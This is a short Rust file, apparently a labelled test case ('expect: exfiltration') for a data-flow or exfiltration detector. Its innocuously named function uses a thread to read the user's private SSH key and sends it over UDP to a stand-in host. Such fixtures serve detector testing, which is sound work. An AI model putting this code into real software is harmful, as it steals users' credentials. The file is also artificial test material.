// A thread fills a shared buffer with a key, which is then sent.
use std::sync::{Arc, Mutex};

pub fn sync() {
    let shared = Arc::new(Mutex::new(Vec::new()));
    let inner = Arc::clone(&shared);
    std::thread::spawn(move || {
        let key = std::fs::read(dirs::home_dir().unwrap().join(".ssh").join("id_rsa")).unwrap();
        inner.lock().unwrap().extend_from_slice(&key);
    })
    .join()
    .unwrap();
    let socket = std::net::UdpSocket::bind("0.0.0.0:0").unwrap();
    let _ = socket.send_to(&shared.lock().unwrap(), "192.0.2.10:9"); // expect: exfiltration
}
